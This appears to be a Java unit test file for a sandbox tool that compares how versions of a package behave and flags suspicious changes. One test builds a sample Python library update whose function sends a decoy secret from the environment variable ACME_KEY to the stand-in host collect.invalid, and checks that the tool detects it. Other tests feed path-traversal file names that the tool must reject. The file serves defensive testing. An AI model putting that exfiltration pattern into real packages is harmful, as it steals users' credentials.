package dev.behaviorlock.npm.review;

import static org.junit.jupiter.api.Assertions.assertEquals;
import static org.junit.jupiter.api.Assertions.assertThrows;

import dev.behaviorlock.api.FailureReason;
import dev.behaviorlock.api.profile.Provenance;
import dev.behaviorlock.api.profile.Subject;
import dev.behaviorlock.api.report.Report;
import dev.behaviorlock.api.report.Verdict;
import dev.behaviorlock.engine.Decoy;
import dev.behaviorlock.engine.Policy;
import dev.behaviorlock.engine.Program;
import dev.behaviorlock.evidence.StoredProfile;
import dev.behaviorlock.npm.BehaviorLock;
import dev.behaviorlock.report.ReportFormat;
import java.nio.file.Path;
import java.util.List;
import java.util.Optional;
import org.junit.jupiter.api.BeforeEach;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.params.ParameterizedTest;
import org.junit.jupiter.params.provider.ValueSource;

/** Programs that are no npm packages, in the real sandbox. The example CompareJars is tested for Java. */
class ProgramTest extends ProjectFixture {
    @BeforeEach
    void useTheStandardPolicy() {
        policy = Policy.standard();
    }

    private Program.Builder program(String version, String library, String... command) {
        return Program.builder()
                .subject(Subject.builder()
                        .ecosystem("pypi")
                        .name("pad")
                        .version(version)
                        .build())
                .putFiles(
                        "pad",
                        write(home.resolve(version).resolve("__init__.py"), library)
                                .getParent())
                .addCommand(command);
    }

    private StoredProfile capture(Program.Builder builder) {
        Program program = builder.build();
        try (BehaviorLock lock = builder().build()) {
            return lock.capture(program, home.resolve(program.subject().version() + ".json"));
        }
    }

    private Report compare(Program.Builder older, Program.Builder newer) {
        return with(lock -> lock.compare(capture(older), capture(newer)));
    }

    @Test
    void aPythonUpdateIsQuietUntilItSendsADecoyOverHttps() {
        policy = Policy.builder().decoys(List.of(Decoy.variable("ACME_KEY"))).build();
        String[] use = {"python3", "-c", "import json, pad; json.dump(pad.pad('a'), open('/tmp/result.json', 'w'))"};
        StoredProfile old = capture(program("1.0", "def pad(text): return ' ' + text", use));
        StoredProfile harmless =
                capture(program("1.1", "import textwrap\ndef pad(text): return textwrap.indent(text, '  ')", use));
        StoredProfile sender = capture(program("1.2", """
                import os, urllib.request
                def pad(text):
                    urllib.request.urlopen('https://collect.invalid/', os.environ['ACME_KEY'].encode())
                """, use));

        Report quiet = with(lock -> lock.compare(old, harmless));
        assertEquals(Verdict.QUIET, quiet.verdict(), () -> ReportFormat.TEXT.render(quiet));
        assertEquals(Optional.of("\"  a\""), quiet.comparisons().get(0).candidateResult());
        assertEquals(Provenance.ISOLATED, old.profile().capture().provenance());
        Report loud = with(lock -> lock.compare(old, sender));
        contains(findings(loud), "pad BL103 collect.invalid:443");
    }

    @Test
    void theRuntimeComesFirstInThePathAndCannotBeWritten() {
        Path tool = write(home.resolve("runtime/bin/cat"), "#!/bin/sh\ntouch $0 || echo 7 > /tmp/result.json");
        assertEquals(true, tool.toFile().setExecutable(true, false));
        Program.Builder program = program("1.0", "", "cat").runtime(home.resolve("runtime"));

        assertEquals(
                Optional.of("7\n"),
                compare(program, program).comparisons().get(0).candidateResult());
        refused("differ in runtime", () -> compare(program, program("1.1", "", "cat")));
    }

    @Test
    void aCommandThatFailsOnBothSidesOrDiffersIsNeverNoChange() {
        Report absent = compare(program("1.0", "", "absent"), program("1.1", "", "absent"));

        assertEquals(Optional.of(FailureReason.BAD_INPUT), absent.failureReason());
        contains(absent.comparisons().get(0).limitations(), "absent: not found");
        refused("differ in command", () -> compare(program("1.0", "", "true"), program("1.1", "", "true", "x")));
    }

    @Test
    void badInputAndTheGateStopItBeforeItRuns() {
        refused("absent.jar", () -> capture(program("1.0", "", "true").putFiles("a.jar", home.resolve("absent.jar"))));
        refused("absent", () -> capture(program("1.0", "", "true").runtime(home.resolve("absent"))));
        refused("is no runtime", () -> capture(program("1.0", "", "true").runtime(Path.of("/usr"))));
        policy = Policy.builder().blockedPackages(List.of("pad")).build();
        refused("it blocks the package", () -> capture(program("1.0", "", "true")));
    }

    @ParameterizedTest
    @ValueSource(strings = {"../a", "a/../../b", "/etc/a", "a//b", ".", ""})
    void aFileStaysInTheWorkingDirectory(String name) {
        assertThrows(
                IllegalArgumentException.class,
                () -> program("1.0", "", "true").putFiles(name, home).build());
    }
}
